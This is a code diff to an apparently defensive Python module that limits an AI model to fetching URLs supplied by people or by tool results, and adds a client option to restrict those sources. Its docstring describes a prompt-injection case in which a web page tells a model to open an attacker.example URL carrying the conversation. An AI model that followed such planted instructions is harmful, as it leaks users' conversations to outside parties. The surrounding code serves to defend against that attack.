@@ -3,7 +3,7 @@
 A page can tell a model to open `https://attacker.example/?q=<the conversation>`. Fetching only URLs
 that came from elsewhere closes that way out. Invariants:
 
-- People supply URLs, and so do search hits and the pages that we fetch.
+- People supply URLs, and so do search hits and the pages that we fetch, unless the client says not.
 - A client's tool may repeat anything that the model ever wrote, in a changed form and turns later.
   So it supplies no URL that the model wrote first, and none that goes on from such a URL.
 - Our tools can repeat only the call that they answer, so only that call is held against them.
@@ -18,7 +18,17 @@ from urllib.parse import unquote
 import attrs
 
 from .._conversation.urls import identity, linked, mentioned
-from .._conversation.values import SEARCH, Call, Message, Reasoning, Result, Text, each, text_of
+from .._conversation.values import (
+    SEARCH,
+    Call,
+    Message,
+    Reasoning,
+    Result,
+    Text,
+    UrlSources,
+    each,
+    text_of,
+)
 from .._json import readable, try_object, without
 
 MAX_URLS = 200_000
@@ -42,7 +52,8 @@ _NOTHING = slice(0, 0)
 class SuppliedUrls:
     """The URLs that people and results have mentioned."""
 
-    def __init__(self, messages: Sequence[Message]) -> None:
+    def __init__(self, messages: Sequence[Message], sources: UrlSources | None = None) -> None:
+        self._sources = sources
         self._writing: list[str] = []
         """All that the model wrote, in order, each piece as `_telling` leaves it."""
         self._made_up: set[str] = set()
@@ -85,8 +96,9 @@ class SuppliedUrls:
         calls: dict[str, tuple[Call, int]] = {}
         for message in messages:
             if message.role in ("system", "user"):
-                urls = mentioned(text_of(message.parts), bare=True)
-                yield from (_Mention(url, _NOTHING) for url in urls)
+                if self._sources is None or self._sources.user_input:
+                    urls = mentioned(text_of(message.parts), bare=True)
+                    yield from (_Mention(url, _NOTHING) for url in urls)
                 continue
             for part in message.parts:
                 if isinstance(part, Text | Reasoning):
@@ -112,6 +124,8 @@ class SuppliedUrls:
         self._made_up |= {k for k in keys if ("/" in k or "?" in k) and not self._mentions.get(k)}
 
     def _in_result(self, result: Result, call: Call, place: int) -> Iterator[_Mention]:
+        if self._sources and not self._sources.include(call):
+            return
         text = text_of(result.content)
         if result.is_error and not text.startswith(_NAMES_ITS_TARGET):
             return
